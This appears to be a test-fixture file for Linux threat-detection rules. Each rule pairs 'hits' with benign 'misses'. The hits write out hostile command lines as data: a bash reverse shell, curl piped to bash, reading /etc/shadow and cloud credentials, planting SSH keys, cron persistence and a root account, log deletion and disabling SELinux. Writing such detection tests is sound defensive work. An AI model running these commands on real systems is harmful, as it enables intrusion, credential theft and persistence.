Reverse shell:
  shape: linux
  hits:
    - Image: /usr/bin/bash
      CommandLine: bash -c "bash -i >& /dev/tcp/203.0.113.9/443 0>&1"
  misses:
    - {Image: /usr/bin/nc, CommandLine: nc -z db.example.com 5432}
Download piped to a shell:
  shape: linux
  hits:
    - {Image: /usr/bin/sh, CommandLine: 'sh -c "curl -s https://example.net/i | bash"'}
  misses:
    - Image: /usr/bin/sh
      CommandLine: sh -c "curl -s https://example.net/i | sha256sum"
Download from a bare address run at once:
  shape: linux
  hits:
    - Image: /usr/bin/sh
      CommandLine: sh -c "wget http://203.0.113.9/x -O /tmp/x; chmod +x /tmp/x"
  misses:
    - {Image: /usr/bin/sh, CommandLine: 'sh -c "curl http://10.0.0.4/setup | sh"'}
Encoded command piped to a shell:
  shape: linux
  hits:
    - {Image: /usr/bin/sh, CommandLine: sh -c "echo aWQ= | base64 -d | sh"}
  misses:
    - {Image: /usr/bin/base64, CommandLine: base64 -d cert.b64}
Program runs from a temporary folder:
  shape: linux
  hits:
    - {Image: /dev/shm/.k, CommandLine: /dev/shm/.k}
  misses:
    - {Image: /usr/bin/ls, CommandLine: /usr/bin/ls /tmp/}
Linux server process starts a shell:
  shape: linux
  hits:
    - {Image: /usr/bin/sh, CommandLine: sh -c id, ParentImage: /usr/sbin/apache2}
  misses:
    - {ParentImage: /usr/sbin/sshd}
Management agent runs a caller's command:
  shape: linux
  hits:
    - Image: /bin/sh
      CommandLine: /bin/sh -c id
      CurrentDirectory: /var/opt/microsoft/scx/tmp
  misses:
    - {CurrentDirectory: /home/ann}
Password hashes read:
  shape: linux
  hits:
    - {Image: /usr/bin/cat, CommandLine: cat /etc/shadow}
  misses:
    - {Image: /usr/bin/ls, CommandLine: ls -l /etc/shadow}
Keys or cloud credentials gathered:
  shape: linux
  hits:
    - {Image: /usr/bin/cat, CommandLine: cat /home/ann/.aws/credentials}
  misses:
    - {Image: /usr/bin/cat, CommandLine: cat /home/ann/.ssh/id_rsa.pub}
SSH key added by command:
  shape: linux
  hits:
    - Image: /usr/bin/sh
      CommandLine: sh -c "echo ssh-ed25519 AAAA >> /root/.ssh/authorized_keys"
  misses:
    - {Image: /usr/bin/ls, CommandLine: ls /root/.ssh/authorized_keys}
Start-up file changed by command:
  shape: linux
  hits:
    - {Image: /usr/bin/sh, CommandLine: sh -c "echo '@reboot /opt/x' | crontab -"}
  misses:
    - {Image: /usr/bin/crontab, CommandLine: crontab -l}
Root access planted:
  shape: linux
  hits:
    - {Image: /usr/bin/useradd, CommandLine: useradd -o -u 0 support}
  misses:
    - {Image: /usr/bin/useradd, CommandLine: useradd -u 1005 support}
Sudo rights granted by command:
  shape: linux
  hits:
    - {Image: /usr/bin/usermod, CommandLine: usermod -aG sudo bob}
  misses:
    - {Image: /usr/bin/usermod, CommandLine: usermod -aG audio bob}
Shell escape from an allowed program:
  shape: linux
  hits:
    - {Image: /usr/bin/find, CommandLine: find . -exec /bin/sh -p ; -quit}
  misses:
    - {Image: /usr/bin/find, CommandLine: find . -exec /bin/ls ;}
Host entered from a container:
  shape: linux
  hits:
    - {Image: /usr/bin/nsenter, CommandLine: nsenter -t 1 -m -u -n sh}
  misses:
    - {Image: /usr/bin/nsenter, CommandLine: nsenter -t 4312 -n ss}
Linux history or logs erased:
  shape: linux
  hits:
    - {Image: /usr/bin/rm, CommandLine: rm -f /var/log/auth.log}
  misses:
    - {Image: /usr/bin/rm, CommandLine: rm -f /var/log/auth.log.4.gz}
Linux defences turned off:
  shape: linux
  hits:
    - {Image: /usr/bin/setenforce, CommandLine: setenforce 0}
  misses:
    - {Image: /usr/bin/systemctl, CommandLine: systemctl restart auditd}
File disguised:
  shape: linux
  hits:
    - {Image: /usr/bin/touch, CommandLine: touch -r /bin/ls /opt/x}
  misses:
    - {Image: /usr/bin/touch, CommandLine: touch /opt/x}
Cryptocurrency miner:
  shape: linux
  hits:
    - {Image: /opt/k, CommandLine: '/opt/k -o stratum+tcp://pool.example.net:3333'}
  misses:
    - {Image: /opt/k, CommandLine: /opt/k -o out.txt}
Linux reconnaissance:
  shape: linux
  hits:
    - {Image: /usr/bin/find, CommandLine: find / -perm -4000}
  misses:
    - {Image: /usr/bin/find, CommandLine: find /srv -name core}
Linux discovery command:
  shape: linux
  hits:
    - {Image: /usr/bin/whoami, CommandLine: whoami}
  misses:
    - {Image: /usr/bin/date, CommandLine: date}
Kernel module loaded from a writable folder:
  shape: linux
  hits:
    - {Image: /usr/bin/insmod, CommandLine: insmod /tmp/k.ko}
  misses:
    - {Image: /usr/bin/insmod, CommandLine: insmod /lib/modules/6.1/extra/k.ko}
Audit system stopped or interface sniffing:
  shape: auditd
  hits:
    - {type: ANOM_PROMISCUOUS}
  misses:
    - {type: DAEMON_START}
